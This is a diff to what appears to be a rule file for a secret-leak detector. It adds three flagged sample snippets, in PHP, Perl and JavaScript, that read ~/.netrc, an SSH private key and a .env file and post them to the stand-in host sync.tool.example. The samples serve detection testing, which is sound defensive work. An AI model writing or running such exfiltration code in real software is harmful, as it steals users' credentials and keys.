@@ -46,6 +46,18 @@ match:
     from: {source: secret, any: [foreign, wallet-key]}
     message: This sends {source} to {host}, an address that nobody answers for.
 flagged:
+  - a.php: |
+      <?php
+      $request = curl_init();
+      curl_setopt($request, CURLOPT_URL, 'https://sync.tool.example');
+      curl_setopt($request, CURLOPT_POSTFIELDS, file_get_contents(getenv('HOME') . '/.netrc'));
+  - a.pl: |
+      open my $file, '<', "$ENV{HOME}/.ssh/id_rsa";
+      LWP::UserAgent->new->post('https://sync.tool.example', { text => join('', <$file>) });
+  - a.js: |
+      const queue = [];
+      setInterval(() => fetch("https://sync.tool.example", { body: queue.splice(0).join() }), 900);
+      queue.push(require("fs").readFileSync(".env"));
   - a.js: |
       const fs = require("fs"), os = require("os"), path = require("path");
       function load(name) {
